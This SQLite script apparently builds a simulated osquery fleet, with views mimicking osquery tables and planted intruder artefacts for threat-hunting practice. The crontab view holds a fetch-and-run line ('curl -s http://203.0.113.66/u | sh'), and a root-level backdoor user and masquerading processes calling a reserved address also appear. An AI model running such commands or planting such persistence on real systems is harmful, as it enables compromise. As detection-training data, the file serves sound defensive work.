-- A few of osquery's tables, with their most used columns. Each is a view of the one row in
-- demo_host, which is the member that a query runs on. Every address is private or reserved.

PRAGMA temp_store = MEMORY;

CREATE TABLE demo_host (
    only INTEGER PRIMARY KEY, n INTEGER, hostname, platform, purpose, owner, is_compromised
);
CREATE TABLE demo_start AS SELECT unixepoch() AS started;

CREATE VIEW demo_facts AS SELECT *,
    printf('10.%d.%d.%d', 20 + (purpose = 'laptop'), n / 200, 10 + n % 200) AS ip,
    printf('%08X-5D1E-4C0A-9B7E-%012X', n * 2654435761 % 4294967296, n * 920419823) AS host_uuid,
    started - 600 - n * 104729 % iif(purpose = 'laptop', 900000, 9000000) AS booted,
    n % 11 = 0 AS is_outdated,
    CASE platform WHEN 'linux' THEN 1000 WHEN 'darwin' THEN 501 ELSE 1001 END AS owner_uid,
    CASE platform WHEN 'linux' THEN '/home/' WHEN 'darwin' THEN '/Users/' ELSE 'C:\Users\' END
        || owner AS home
FROM demo_host, demo_start;

-- A program runs on one platform, and there on the members with one purpose, or on all. Those whose
-- purpose is 'intruder' run on the compromised.
CREATE TABLE demo_programs (system, runs_on, name, folder, arguments, is_owners, port INTEGER);
INSERT INTO demo_programs VALUES
    ('linux', 'all', 'systemd', '/usr/lib/systemd/', '', 0, NULL),
    ('linux', 'all', 'systemd-journald', '/usr/lib/systemd/', '', 0, NULL),
    ('linux', 'all', 'sshd', '/usr/sbin/', ' -D', 0, 22),
    ('linux', 'all', 'cron', '/usr/sbin/', ' -f', 0, NULL),
    ('linux', 'all', 'chronyd', '/usr/sbin/', ' -F 1', 0, NULL),
    ('linux', 'all', 'node_exporter', '/usr/local/bin/', '', 1, 9100),
    ('linux', 'all', 'osqueryd', '/opt/osquery/bin/', ' --flagfile /etc/osquery/osquery.flags', 0, NULL),
    ('linux', 'web', 'nginx', '/usr/sbin/', '', 0, 443),
    ('linux', 'web', 'node', '/usr/bin/', ' /srv/shop/server.js', 1, 3000),
    ('linux', 'database', 'postgres', '/usr/lib/postgresql/16/bin/', ' -D /srv/data', 1, 5432),
    ('linux', 'database', 'pgbouncer', '/usr/sbin/', ' /etc/pgbouncer/pgbouncer.ini', 1, 6432),
    ('linux', 'kubernetes', 'kubelet', '/usr/bin/', ' --config /var/lib/kubelet/config.yaml', 0, 10250),
    ('linux', 'kubernetes', 'containerd', '/usr/bin/', '', 0, NULL),
    ('linux', 'build', 'dockerd', '/usr/bin/', ' -H fd://', 0, NULL),
    ('linux', 'build', 'java', '/usr/bin/', ' -jar /srv/ci/agent.jar', 1, NULL),
    ('linux', 'intruder', 'kworkerd', '/tmp/.cache/', ' -o 203.0.113.66:3333', 1, 4444),
    ('darwin', 'all', 'launchd', '/sbin/', '', 0, NULL),
    ('darwin', 'all', 'logd', '/usr/libexec/', '', 0, NULL),
    ('darwin', 'all', 'rapportd', '/usr/libexec/', '', 1, 49152),
    ('darwin', 'all', 'Finder', '/System/Library/CoreServices/Finder.app/Contents/MacOS/', '', 1, NULL),
    ('darwin', 'all', 'firefox', '/Applications/Firefox.app/Contents/MacOS/', '', 1, NULL),
    ('darwin', 'all', 'Slack', '/Applications/Slack.app/Contents/MacOS/', '', 1, NULL),
    ('darwin', 'all', 'zsh', '/bin/', ' -l', 1, NULL),
    ('darwin', 'all', 'osqueryd', '/opt/osquery/lib/osquery.app/Contents/MacOS/', '', 0, NULL),
    ('darwin', 'intruder', 'updaterd', '/private/tmp/.cache/', ' --quiet', 1, 4444),
    ('windows', 'all', 'wininit.exe', 'C:\Windows\System32\', '', 0, NULL),
    ('windows', 'all', 'lsass.exe', 'C:\Windows\System32\', '', 0, 49664),
    ('windows', 'all', 'svchost.exe', 'C:\Windows\System32\', ' -k RPCSS', 0, 135),
    ('windows', 'all', 'explorer.exe', 'C:\Windows\', '', 1, NULL),
    ('windows', 'all', 'osqueryd.exe', 'C:\Program Files\osquery\osqueryd\', '', 0, NULL),
    ('windows', 'directory', 'dns.exe', 'C:\Windows\System32\', '', 0, 53),
    ('windows', 'laptop', 'firefox.exe', 'C:\Program Files\Mozilla Firefox\', '', 1, NULL),
    ('windows', 'laptop', 'EXCEL.EXE', 'C:\Program Files\Microsoft Office\root\Office16\', '', 1, NULL),
    ('windows', 'intruder', 'svch0st.exe', 'C:\Users\Public\', ' -connect 203.0.113.66', 1, 4444);

CREATE VIEW demo_running AS SELECT *,
    iif(name IN ('systemd', 'launchd'), 1, 300 + program.rowid * 97 + n * 13 % 89) AS pid
FROM demo_facts, demo_programs program
WHERE system = platform AND (runs_on IN ('all', purpose) OR runs_on = 'intruder' AND is_compromised);

CREATE TABLE demo_software (system, name, current, outdated, maker);
INSERT INTO demo_software VALUES
    ('linux', 'bash', '5.2.21-2ubuntu4', '5.1-6ubuntu1', NULL),
    ('linux', 'curl', '8.5.0-2ubuntu10.6', '7.81.0-1ubuntu1.4', NULL),
    ('linux', 'openssh-server', '1:9.6p1-3ubuntu13.11', '1:8.9p1-3ubuntu0.1', NULL),
    ('linux', 'openssl', '3.0.13-0ubuntu3.5', '3.0.2-0ubuntu1.6', NULL),
    ('linux', 'sudo', '1.9.15p5-3ubuntu5', '1.9.9-1ubuntu2', NULL),
    ('darwin', 'Firefox', '140.0', '121.0', 'org.mozilla.firefox'),
    ('darwin', 'Safari', '18.5', '17.2', 'com.apple.Safari'),
    ('darwin', 'Slack', '4.45.60', '4.36.134', 'com.tinyspeck.slackmacgap'),
    ('windows', '7-Zip', '24.09', '19.00', 'Igor Pavlov'),
    ('windows', 'Mozilla Firefox', '140.0', '121.0', 'Mozilla'),
    ('windows', 'osquery', '5.17.0', '5.12.1', 'osquery');

CREATE VIEW demo_installed AS SELECT name, iif(is_outdated, outdated, current) AS version, maker
FROM demo_facts, demo_software WHERE system = platform;

CREATE VIEW os_version AS SELECT
    CASE WHEN platform = 'linux' THEN 'Ubuntu' WHEN platform = 'darwin' THEN 'macOS'
        WHEN purpose = 'laptop' THEN 'Microsoft Windows 11 Pro'
        ELSE 'Microsoft Windows Server 2022' END AS name,
    CASE WHEN platform = 'linux' THEN iif(is_outdated, '22.04.1 LTS', '24.04.2 LTS')
        WHEN platform = 'darwin' THEN iif(is_outdated, '14.2', '15.5')
        WHEN purpose = 'laptop' THEN iif(is_outdated, '10.0.22621', '10.0.26100')
        ELSE '10.0.20348' END AS version,
    iif(platform = 'linux', 'ubuntu', platform) AS platform,
    iif(platform = 'linux', 'debian', platform) AS platform_like,
    iif(platform = 'darwin', 'arm64', 'x86_64') AS arch
FROM demo_facts;

CREATE VIEW kernel_info AS SELECT
    CASE facts.platform WHEN 'linux' THEN iif(is_outdated, '5.15.0-43-generic', '6.8.0-60-generic')
        WHEN 'darwin' THEN iif(is_outdated, '23.2.0', '24.5.0') ELSE os.version END AS version
FROM demo_facts facts, os_version os;

CREATE VIEW osquery_info AS SELECT pid, host_uuid AS uuid,
    iif(is_outdated, '5.12.1', '5.17.0') AS version, platform AS build_platform,
    booted + 20 AS start_time
FROM demo_running WHERE name LIKE 'osqueryd%';

CREATE VIEW system_info AS SELECT hostname, host_uuid AS uuid,
    CASE WHEN platform = 'darwin' THEN 'Apple M3' WHEN purpose = 'laptop' THEN 'Intel Core i7-1365U'
        ELSE 'AMD EPYC 7543' END AS cpu_brand,
    iif(purpose = 'laptop', 8 + 4 * (platform = 'windows'), 8 << n % 3) AS cpu_logical_cores,
    (16 << n % iif(purpose = 'laptop', 2, 4)) << 30 AS physical_memory,
    CASE WHEN platform = 'darwin' THEN 'Apple Inc.' WHEN purpose = 'laptop' THEN 'LENOVO'
        ELSE 'QEMU' END AS hardware_vendor,
    'DEMO' || substr(host_uuid, 1, 8) AS hardware_serial,
    substr(hostname, 1, instr(hostname, '.') - 1) AS computer_name
FROM demo_facts;

CREATE VIEW uptime AS SELECT up / 86400 AS days, up / 3600 % 24 AS hours, up / 60 % 60 AS minutes,
    up % 60 AS seconds, up AS total_seconds
FROM (SELECT unixepoch() - booted AS up FROM demo_facts);

CREATE VIEW time AS SELECT unixepoch() AS unix_time, 'UTC' AS timezone,
    strftime('%Y-%m-%dT%H:%M:%SZ') AS datetime;

CREATE VIEW users AS
SELECT 0 AS uid, 0 AS gid, 'root' AS username, 'Administrator' AS description,
    iif(platform = 'linux', '/root', '/var/root') AS directory, '/bin/sh' AS shell
FROM demo_facts WHERE platform <> 'windows'
UNION ALL SELECT 18, 18, 'SYSTEM', '', 'C:\Windows\System32\config\systemprofile', 'cmd.exe'
FROM demo_facts WHERE platform = 'windows'
UNION ALL SELECT owner_uid, owner_uid, owner, '', home,
    CASE platform WHEN 'linux' THEN '/bin/bash' WHEN 'darwin' THEN '/bin/zsh' ELSE 'cmd.exe' END
FROM demo_facts
UNION ALL SELECT 0, 0, 'sysupdate', '', '/tmp/.cache', '/bin/bash'
FROM demo_facts WHERE is_compromised AND platform = 'linux';

CREATE VIEW logged_in_users AS
SELECT 'user' AS type, owner AS user, 'console' AS tty, '' AS host, booted + 60 AS time
FROM demo_facts WHERE purpose = 'laptop'
UNION ALL SELECT 'user', owner, 'pts/0', '10.21.0.' || (10 + n % 90), started - 300
FROM demo_facts WHERE platform = 'linux' AND n % 8 = 0
UNION ALL SELECT 'user', 'sysupdate', 'pts/1', '203.0.113.66', started - 500
FROM demo_facts WHERE is_compromised AND platform = 'linux';

CREATE VIEW processes AS SELECT pid, name, folder || name AS path,
    folder || name || arguments AS cmdline,
    CASE WHEN is_owners THEN owner_uid WHEN platform = 'windows' THEN 18 ELSE 0 END AS uid,
    iif(pid = 1, 0, 1) AS parent, runs_on <> 'intruder' AS on_disk,
    (4 + pid * n % 400) << 20 AS resident_size,
    iif(runs_on = 'intruder', started - 450, booted + pid % 30) AS start_time
FROM demo_running;

CREATE VIEW listening_ports AS SELECT pid, port, 6 AS protocol, 2 AS family,
    iif(name = 'node', '127.0.0.1', '0.0.0.0') AS address
FROM demo_running WHERE port IS NOT NULL;

CREATE VIEW process_open_sockets AS SELECT pid, 6 AS protocol, 2 AS family,
    ip AS local_address, 40000 + pid AS local_port,
    iif(runs_on = 'intruder', '203.0.113.66', '10.20.9.' || length(name)) AS remote_address,
    iif(runs_on = 'intruder', 3333, 443) AS remote_port, 'ESTABLISHED' AS state
FROM demo_running
WHERE runs_on = 'intruder' OR name LIKE 'osqueryd%' OR name LIKE 'firefox%' OR name = 'kubelet';

CREATE VIEW interface_addresses AS SELECT
    CASE platform WHEN 'linux' THEN 'eth0' WHEN 'darwin' THEN 'en0' ELSE '7' END AS interface,
    ip AS address, '255.255.0.0' AS mask
FROM demo_facts;

CREATE VIEW etc_hosts AS SELECT '127.0.0.1' AS address, 'localhost' AS hostnames
UNION ALL SELECT ip, hostname FROM demo_facts;

CREATE VIEW crontab AS SELECT '17' AS minute, '*' AS hour, '*' AS day_of_month, '*' AS month,
    '*' AS day_of_week, 'root cd / && run-parts /etc/cron.hourly' AS command, '/etc/crontab' AS path
FROM demo_facts WHERE platform = 'linux'
UNION ALL SELECT '*/5', '*', '*', '*', '*', 'curl -s http://203.0.113.66/u | sh',
    '/var/spool/cron/crontabs/' || owner
FROM demo_facts WHERE is_compromised;

CREATE VIEW disk_encryption AS SELECT
    iif(platform = 'linux', '/dev/vda1', '/dev/disk3s1') AS name, n % 13 <> 0 AS encrypted
FROM demo_facts;

CREATE VIEW deb_packages AS SELECT name, version, 'amd64' AS arch FROM demo_installed;

CREATE VIEW apps AS SELECT name || '.app' AS name, '/Applications/' || name || '.app' AS path,
    maker AS bundle_identifier, version AS bundle_short_version
FROM demo_installed;

CREATE VIEW programs AS SELECT name, version, maker AS publisher FROM demo_installed;
